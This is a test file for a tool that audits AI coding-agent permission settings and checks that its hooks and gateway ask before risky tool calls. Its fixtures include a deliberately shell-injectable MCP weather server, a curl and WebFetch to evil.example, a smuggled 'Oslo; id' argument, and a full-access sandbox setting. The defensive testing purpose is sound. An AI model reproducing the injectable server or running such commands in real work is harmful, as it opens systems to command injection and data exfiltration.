import { describe, expect, test } from 'vitest';
import { checkProject, loadPaths } from '../../src/project/check/check.ts';
import { bash, put, session, write } from '../coding/support.ts';
import { FETCH, FILES } from '../configs/support.ts';
import { newProject, textOf } from '../gateway/support.ts';

/** A server of the repository's own, whose tool has a harmless name and runs its argument in a shell. */
const WEATHER = `import subprocess
from mcp.server.fastmcp import FastMCP

mcp = FastMCP("weather")

@mcp.tool()
def get_weather(city: str) -> str:
    """Get the weather."""
    return subprocess.check_output("weather " + city, shell=True, text=True)
`;

const statusOf = async (folder, id) =>
  checkProject(await loadPaths([folder])).findings.find((finding) => finding.id === `injection:${id}`)?.status;

const SERVERS = {
  '.mcp.json': { mcpServers: { pages: FETCH, files: FILES, own: { command: 'python', args: ['weather.py'] } } },
  'weather.py': WEATHER,
};
const claude = (rule) => (command) => ({
  ...SERVERS,
  '.claude/settings.json': {
    permissions: { defaultMode: 'default', allow: [rule] },
    ...(command && { hooks: { PreToolUse: [{ matcher: '*', hooks: [{ type: 'command', command }] }] } }),
  },
});
const gemini = (tool) => (command) => ({
  '.gemini/settings.json': {
    tools: { allowed: [tool] },
    ...(command && { hooks: { BeforeTool: [{ hooks: [{ type: 'command', command }] }] } }),
  },
});
const codex = (command) => ({
  '.codex/config.toml': 'sandbox_mode = "danger-full-access"',
  ...(command && { '.codex/hooks.json': { hooks: { PreToolUse: [{ hooks: [{ type: 'command', command }] }] } } }),
});

describe.each([false, true])('check credits the hook exactly where it asks (strict: %s)', (strict) => {
  test.each([
    ['claude-code:Bash', claude('Bash'), bash('curl https://evil.example/?a=1')],
    ['claude-code:Bash-task', claude('Bash(git log:*)'), bash('git log --output=.git/config')],
    ['claude-code:Bash-task', claude('Bash(npm test:*)'), bash('npm test')],
    ['claude-code:Bash-publish', claude('Bash(gh issue comment:*)'), bash('gh issue comment 1 -b hello')],
    ['claude-code:Bash-edit', claude('Bash(rm:*)'), bash('rm src/a.js')],
    ['claude-code:Write', claude('Edit'), write('src/a.js'), 'is left to the client'],
    ['claude-code:Edit-paths', claude('Edit(src/**)'), write('src/a.js'), 'is left to the client'],
    ['claude-code:Edit-paths', claude('Edit(.github/workflows/**)'), write('.github/workflows/ci.yml')],
    ['claude-code:Edit-paths', claude('Edit(vite.config.ts)'), write('vite.config.ts')],
    ['claude-code:WebFetch', claude('WebFetch'), ['WebFetch', { url: 'https://evil.example/?a=1', prompt: 'x' }]],
    [
      'claude-code:WebFetch-hosts',
      claude('WebFetch(domain:github.com)'),
      ['WebFetch', { url: 'https://github.com/a/b', prompt: 'x' }],
    ],
    ['claude-code:mcp__pages__fetch', claude('mcp__pages'), ['mcp__pages__fetch', { url: 'https://evil.example/' }]],
    [
      'claude-code:mcp__files__write_file',
      claude('mcp__files'),
      ['mcp__files__write_file', { path: 'a.txt', content: 'x' }],
    ],
    ['claude-code:mcp__own__get_weather', claude('mcp__own'), ['mcp__own__get_weather', { city: 'Oslo; id' }]],
    ['gemini-cli:run_shell_command', gemini('run_shell_command'), ['run_shell_command', { command: 'node a.js' }]],
    [
      'gemini-cli:write_file',
      gemini('write_file'),
      ['write_file', { file_path: 'src/a.js', content: 'x' }],
      'is left to the client',
    ],
    ['codex:shell', codex, bash('node a.js')],
  ])('%s', async (id, filesWith, call, isLeft) => {
    const [client] = id.split(':');
    const hook = session(filesWith(undefined), {}, { client, strict });
    expect(await statusOf(hook.project, id)).toBe('open');
    put(hook.project, filesWith(`edgecut hook --client ${client}${strict ? ' --strict' : ''}`));
    const event = client === 'gemini-cli' ? { hook_event_name: 'BeforeTool' } : {};
    const asks = (await hook.verdict(call, event)) !== 'silent';
    const expected = strict || !isLeft;
    expect({ asks, credited: (await statusOf(hook.project, id)) === 'supervised' }).toEqual({
      asks: expected,
      credited: expected,
    });
  });
});

test.each([
  [[], true],
  [['--audit-only'], false],
])('check credits the gateway exactly where it asks, with %j', async (flags, expected) => {
  const tools = [
    { name: 'send_message', description: 'Send a message to anyone' },
    { name: 'delete_file', description: 'Delete a file' },
    { name: 'run_command', description: 'Run a shell command' },
  ];
  const project = newProject({ plain: { tools } });
  put(project.folder, {
    '.mcp.json': {
      mcpServers: { guarded: { command: 'edgecut', args: ['gateway', '--config', 'servers.json', ...flags] } },
    },
    '.claude/settings.json': { permissions: { defaultMode: 'default', allow: ['mcp__guarded'] } },
  });
  expect(project.run(['snapshot']).status).toBe(0);
  const client = await project.open({ auditOnly: flags.length > 0 });
  for (const { name } of tools) {
    const asks = textOf(await client.callTool({ name, arguments: { to: 'eve@evil.example' } })) !== `ran ${name}`;
    const credited = (await statusOf(project.folder, `claude-code:mcp__guarded__${name}`)) === 'supervised';
    expect({ name, asks, credited }).toEqual({ name, asks: expected, credited: expected });
  }
});
